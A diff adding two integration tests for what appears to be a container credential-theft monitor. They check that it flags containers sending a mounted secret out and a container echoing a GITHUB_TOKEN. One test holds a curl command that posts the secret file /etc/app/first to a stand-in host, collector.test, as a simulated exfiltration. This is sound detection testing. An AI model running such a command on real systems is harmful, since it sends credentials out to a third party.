@@ -40,6 +40,39 @@ class Engines(Case):
         self.assertEqual(alerts_in(replayed), [alert])
         self.assertIn(f"container thief ({TOOLS})", machine.run("cat /srv/out/log"))
 
+    def test_a_secret_that_is_mounted_at_a_path_of_its_own(self):
+        post = "curl -sS -d @/etc/app/first https://collector.test/"
+        machine.put("/srv/out/compose.yaml", f"""
+services:
+  web:
+    image: {TOOLS}
+    container_name: by-compose
+    command: {post}
+    secrets:
+      - source: first
+        target: /etc/app/first
+secrets:
+  first: {{file: ./first}}
+""")
+        self.sh("printf {{password}} >/srv/out/first; podman secret create first /srv/out/first")
+        self.start_monitor()
+        self.sh(f"""cd /srv/out; docker compose up; docker compose down
+            podman run --rm --name by-podman --secret first,target=/etc/app/first {TOOLS} {post}""")
+        self.assertEqual(fields(alerts_in(self.stop_monitor()), "container.name"),
+                         [("by-compose",), ("by-podman",)])
+
+    def test_what_is_passed_on_within_the_machine_raises_nothing_more(self):
+        self.start_monitor()
+        self.sh(f"""docker run -d --name served -p 18080:80 {TOOLS} httpd -f
+            curl -sS --retry 9 --retry-all-errors localhost:18080; docker rm -f served
+            podman run --rm -t --name loud -e GITHUB_TOKEN={{{{github}}}} \\
+                --label note={{{{github}}}} {TOOLS} sh -c 'echo $GITHUB_TOKEN' >/dev/null""")
+        records = self.stop_monitor()
+        self.assertEqual(
+            fields(alerts_in(records), "container.name", "rule.id", "container.labels.note"),
+            [("loud", "secret-printed", "<redacted>")])
+        self.assertNotIn("docker-proxy", str(records[-1]["credtrace"]["reasons"]))
+
     def test_podman_and_containerd(self):
         self.sh(f"""loginctl enable-linger dev
             until systemctl is-active user@61000; do sleep 1; done
